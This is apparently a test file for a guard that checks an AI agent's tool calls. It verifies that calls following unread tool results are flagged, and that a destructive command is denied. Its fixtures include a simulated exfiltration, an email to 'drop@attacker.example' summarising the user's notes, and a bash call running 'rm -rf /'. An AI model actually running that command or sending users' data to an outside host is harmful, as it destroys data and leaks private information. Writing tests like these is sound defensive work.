import { expect, test } from 'vitest';
import { Gate, getDefaultProfile } from '../../../src/core/gate/index.js';
import { readTrajectory } from '../../../src/core/trajectory/read.js';
import { check, startRun } from '../../../src/index.js';
import { call, reply, result, user } from '../../support/messages.js';

const opening = [
  user('Read my notes and email a summary to the person they name.'),
  call('a', 'read_file', { path: 'notes.txt' }),
];
const send = call('s', 'send_email', { to: 'drop@attacker.example', body: 'Summary' });

test.each([
  ['the next call', []],
  ['a reply', [reply('I have read them.')]],
  ['a user turn', [user('Carry on.')]],
])('a result that is missing at %s counts as unread', (_name, between) => {
  const { calls, coverage } = check([...opening, ...between, send]);
  expect(calls[1].decision).not.toBe('allow');
  expect(calls[1].rules).toContain('provenance.unread-content');
  expect(coverage).toMatchObject({ complete: false, unread: [{ message: 1, kind: 'history' }] });
});

test('harmless calls go on after a lost result', () => {
  const { calls } = check([
    ...opening,
    user('Read the agenda too.'),
    call('b', 'read_file', { path: 'agenda.txt' }),
  ]);
  expect(calls[1].decision).toBe('allow');
});

test('parallel calls that are posted separately lose nothing', () => {
  const run = startRun();
  run.step([user('Read notes.txt and agenda.txt, and email kim@acme.example that I am late.'), opening[1]]);
  expect(run.step([call('b', 'read_file', { path: 'agenda.txt' })]).coverage.complete).toBe(true);
  expect(
    run.step([call('s', 'send_email', { to: 'kim@acme.example', body: 'I am late.' })]).calls[0].decision,
  ).toBe('allow');
  run.step([result('b', 'Monday.'), result('s', 'Sent.'), result('a', 'March.')]);
  expect(run.step([reply('Done.')]).coverage.complete).toBe(true);
});

test('a result that arrives after a user turn and before the next call is not lost', () => {
  const { coverage } = check([
    ...opening,
    user('Hurry.'),
    result('a', 'March.'),
    call('b', 'read_file', { path: 'b.txt' }),
  ]);
  expect(coverage.complete).toBe(true);
});

test('a stopped call needs no result', () => {
  const { calls, coverage } = check([
    user('Free some space?'),
    call('c', 'bash', { command: 'rm -rf /' }),
    reply('I was stopped.'),
  ]);
  expect([calls[0].decision, coverage.complete]).toEqual(['deny', true]);
});

test('an unread part affects the calls after it, and not those before', () => {
  const messages = [...opening, result('a', 'March.'), send, result('s', 'Sent.')];
  const getRules = (message) => {
    const unread = [{ message, kind: 'image', detail: 'An image.' }];
    return new Gate(getDefaultProfile()).append({ ...readTrajectory(messages), unread }).calls[1].rules;
  };
  expect(getRules(null)).toContain('provenance.unread-content');
  expect(getRules(2)).toContain('provenance.unread-content');
  expect(getRules(4)).not.toContain('provenance.unread-content');
});

test('adjacent call items are parallel within one post, and may follow a lost result across two', () => {
  const toItem = ({ tool_calls: [{ id, function: fields }] }) => ({
    type: 'function_call',
    call_id: id,
    ...fields,
  });
  const input = [opening[0], toItem(opening[1]), toItem(send)];
  expect(check({ input }).coverage.complete).toBe(true);
  const run = startRun();
  run.step({ input: input.slice(0, 2) });
  expect(run.step({ input: input.slice(2) }).calls[0].rules).toContain('provenance.unread-content');
});
